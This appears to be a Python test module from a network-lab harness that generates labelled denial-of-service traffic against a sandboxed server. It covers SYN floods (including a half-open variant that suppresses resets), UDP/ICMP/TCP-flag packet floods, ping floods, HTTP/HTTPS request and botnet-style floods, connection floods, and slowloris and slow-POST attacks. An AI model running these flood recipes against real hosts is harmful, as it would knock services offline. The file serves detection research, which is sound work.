"""Floods that are really sent: counted, paced, and from addresses that the client host owns."""

import asyncio
import itertools
import time

from tests.lab.actors import clients, servers, standins
from tests.lab.captures import edits
from tests.lab.catalogue import scenario
from tests.lab.sandbox import WORK

DAMAGE = (edits.requests_only, edits.lossy, edits.short_snaplen, edits.mid_stream)
TWO_WAY_DAMAGE = (edits.lossy, edits.short_snaplen)
PACE = edits.hurried(4, 8, 12)
REQUEST_PACE = edits.hurried(2, 3, 4)  # any slower, and it is the load of an application on its back end


def limit_uplink(scene, bits_per_second):
    """The virtual cable would otherwise carry a whole flood in a fraction of a second."""
    shaping = ["tbf", "rate", bits_per_second, "burst", "32k", "latency", "1s"]
    scene.client.run("tc", "qdisc", "add", "dev", "eth0", "root", *shaping)


def hping(scene, flags):
    port = scene.port(80, 443, 53, 22)
    if scene.in_turn(True, True, False):
        standins.serve_tcp(scene, standins.greeter(), port)
    if scene.rng.random() < 0.3:
        scene.filter_input("limit rate over 50/second drop")
    rate = scene.between(400, 8000)
    count = min(rate * scene.rng.randint(6, 12), scene.between(8000, 18000))
    size = scene.rng.choice([0, 32, 120, 512, 700])
    pace = ["-c", count, "-i", f"u{1_000_000 // rate}", "-p", port]
    flags = flags.format(size=size, source_port=scene.odd_port()).split()
    # Its exit status only says whether anything answered.
    scene.client.run("hping3", "-nq", *pace, *flags, scene.server_ip, check=False, timeout=150)


@scenario("syn-flood", damage=DAMAGE, pace=PACE, ipv6=False)
def hping_syn(scene):
    hping(scene, "-S")


@scenario("syn-flood", damage=DAMAGE, pace=PACE, ipv6=False)
def hping_syn_half_open(scene):
    """The attacker holds back its own kernel's resets, so the victim's queue fills."""
    chain = "type filter hook output priority 0; tcp flags & rst == rst drop;"
    scene.client.firewall(f"table inet lab {{ chain output {{ {chain} }}; }}\n")
    hping(scene, "-S -w 64240")


PACKET_FLOODS = {
    "hping-udp": {"flags": "--udp -d {size}"},
    "hping-udp-one-flow": {"flags": "--udp -d {size} -k -s {source_port}"},
    "hping-icmp": {"flags": "--icmp -d {size}"},
    "hping-ack": {"flags": "-A"},
    "hping-ack-one-flow": {"flags": "-A -P -d {size} -k -s {source_port}"},
    "hping-rst": {"flags": "-R"},
    "hping-fin": {"flags": "-F -A"},
}
scenario("packet-flood", PACKET_FLOODS, damage=DAMAGE, pace=PACE, ipv6=False)(hping)


@scenario("packet-flood", damage=DAMAGE, pace=PACE)
def ping_flood(scene):
    size, count = scene.rng.choice([56, 500, 1000]), scene.between(4000, 10000)
    limit_uplink(scene, (size + 42) * 8 * scene.between(600, 5000))
    scene.client.run("ping", "-qf", "-l", 10, "-c", count, "-s", size, scene.server_ip)


@scenario("packet-flood", damage=DAMAGE, pace=PACE)
def scripted_udp_flood(scene):
    port, payload = scene.port(80, 443, 27015), scene.rng.randbytes(scene.between(16, 1200))
    burst = scene.between(20, 200)
    with scene.client.entered(), clients.udp_socket(scene.client_ip) as sock:
        sock.setblocking(True)
        for _ in range(scene.between(6000, 15000) // burst):
            for _ in range(burst):
                sock.sendto(payload, (scene.server_ip, port))
            time.sleep(0.03)


BENCHMARKS = {"ab-flood": {"flags": []}, "ab-flood-keep-alive": {"flags": ["-k"]}}


@scenario("request-flood", BENCHMARKS, damage=TWO_WAY_DAMAGE, pace=REQUEST_PACE)
def ab_flood(scene, flags):
    port = servers.nginx(scene, scene.port(80, 8080))
    limit_uplink(scene, scene.between(3, 12) * 1_000_000)
    count = scene.between(5000, 9000) * (1 + len(flags))
    url = f"http://{scene.netloc}:{port}/{scene.rng.choice(['health', 'site.css', 'missing'])}"
    scene.client.run("ab", "-r", "-n", count, "-c", scene.between(50, 400), *flags, url, timeout=150)


def keep_busy(scene, sources, visit, visits):
    """Many workers, each visiting again as soon as it is done."""

    async def worker(source):
        for _ in range(visits // 100):
            await clients.unless_dropped(visit(source))
            await asyncio.sleep(0.1)

    scene.attackers = sources
    scene.perform(map(worker, itertools.islice(itertools.cycle(sources), 100)), 0.5)


HTTP_FLOODS = {
    "http-flood-random-urls": {"tls": False, "bots": 1, "visits": 5000},
    "http-flood-botnet": {"tls": False, "bots": 8, "visits": 6000},
    "http-flood-keep-alive": {"tls": False, "bots": 1, "visits": 300, "each": 50},
    "https-flood": {"tls": True, "bots": 1, "visits": 600, "each": 12},
}


@scenario("request-flood", HTTP_FLOODS, damage=TWO_WAY_DAMAGE, pace=REQUEST_PACE)
def http_flood(scene, tls, bots, visits, each=1):
    port, rng = servers.nginx(scene, scene.port(443 if tls else 80), tls), scene.rng

    def visit(source):
        path = f"/site.css?{rng.randbytes(rng.randint(2, 9)).hex()}"
        requests = [clients.request(path, agent=rng.choice(clients.AGENTS))]
        return clients.fetch(source, scene.server_ip, port, requests * each, tls=tls)

    keep_busy(scene, scene.clients(bots), visit, visits)


@scenario("request-flood", damage=TWO_WAY_DAMAGE, pace=REQUEST_PACE)
def connection_flood(scene):
    port, reset = servers.nginx(scene, scene.port(80, 443, 25)), scene.in_turn(False, True)

    def visit(source):
        return clients.knock(source, scene.server_ip, port, reset=reset)

    keep_busy(scene, [scene.client_ip], visit, scene.between(4000, 8000))


SLOW_MODES = {
    "slowhttptest-headers": {"flags": "-H -i {gap} -x 24"},
    "slowhttptest-body": {"flags": "-B -i {gap} -s 8192 -x 10"},
    "slowhttptest-read": {"flags": "-X -n {gap} -w 512 -y 1024 -z 32 -k 2"},
}


@scenario("slow-http", SLOW_MODES, damage=TWO_WAY_DAMAGE)
def slowhttptest(scene, flags):
    tls, count = scene.in_turn(False, False, True), scene.between(100, 600)
    port = servers.nginx(scene, scene.port(443 if tls else 80), tls)
    (WORK / "site/large").write_bytes(bytes(400_000))
    path = "large" if "-X" in flags else "app/upload"
    url = f"{'https' if tls else 'http'}://{scene.netloc}:{port}/{path}"
    flags = flags.format(gap=scene.rng.choice([3, 5, 10])).split()
    load = ["-c", count, "-r", scene.between(40, 200), "-l", scene.rng.randint(30, 45)]
    scene.client.run("slowhttptest", *flags, *load, "-u", url, timeout=120)


HOLDERS = {
    "slowloris-script": {"opening": b"GET /?7 HTTP/1.1\r\nHost: a\r\n", "drip": b"X-a: 41\r\n"},
    "slow-post-script": {"opening": clients.request("/app/form", length=900_000), "drip": b"A"},
}


@scenario("slow-http", HOLDERS, damage=TWO_WAY_DAMAGE)
def hold_connections(scene, opening, drip):
    tls, gap = scene.in_turn(False, True, False), scene.rng.choice([4, 10, 15])
    count = scene.between(100, 800)
    room = scene.in_turn(4096, 4096, count * 3 // 4)
    port = servers.nginx(scene, scene.port(443 if tls else 80), tls, connections=room)

    async def hold():
        async with clients.connection(scene.client_ip, scene.server_ip, port, tls) as (_, writer):
            writer.write(opening)
            for _ in range(45 // gap):
                await asyncio.sleep(gap)
                if not writer.is_closing():
                    writer.write(drip)

    scene.perform((hold() for _ in range(count)), scene.rng.uniform(0.5, 6))
